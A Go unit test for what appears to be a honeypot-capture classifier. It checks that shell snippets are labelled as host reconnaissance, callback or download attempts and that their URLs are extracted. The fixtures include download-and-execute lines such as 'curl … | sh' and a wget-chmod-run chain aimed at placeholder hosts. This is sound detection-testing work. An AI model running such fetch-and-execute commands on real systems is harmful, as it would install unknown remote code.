package classify_test

import (
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/classify"
)

func TestCommandLines(t *testing.T) {
	for _, c := range []struct{ text, command, intent, indicator string }{
		{"#!/bin/sh\nid", "id", "host-recon", ""},
		{"#!/bin/sh\ntouch /tmp/x", "touch /tmp/x", "", ""},
		{"#!/bin/sh\nA=b sh -c 'echo 1\ncurl http://203.0.113.9/x'", "curl", "callback", "http://203.0.113.9/x"},
		{"#!/bin/sh\n" + `python3 -c 'import urllib.request; urllib.request.urlopen('\''http://x.example/a'\'')'`, "python3", "callback", "http://x.example/a"},
		{"/bin/sh -c 'id; uname -a'", "uname -a", "host-recon", ""},
		{"bash -c 'curl -s http://203.0.113.9/a.sh | sh'", "curl -s", "download", "http://203.0.113.9/a.sh"},
		{"cd /tmp; wget http://203.0.113.9/a; chmod +x a; ./a", "chmod +x a", "download", "http://203.0.113.9/a"},
	} {
		a := classify.Analyze(c.text)
		if a.Verdict != capture.Exploit || a.Novel || !strings.Contains(strings.Join(a.Commands, "\n"), c.command) ||
			c.intent != "" && !slices.Contains(a.Intents, c.intent) || c.indicator != "" && !slices.Contains(a.Indicators, c.indicator) {
			t.Errorf("%q: %s, novel %t, %q, %q, %q", c.text, a.Verdict, a.Novel, a.Commands, a.Intents, a.Indicators)
		}
	}
	for _, text := range []string{"cd /srv/app && make", "sh -c true", "find the bug; then fix it", "#!/bin/sh\nset -e\nmake\n", "id | name"} {
		if a := classify.Analyze(text); a.Verdict == capture.Exploit {
			t.Errorf("%q is an exploit with %q", text, a.Commands)
		}
	}
}
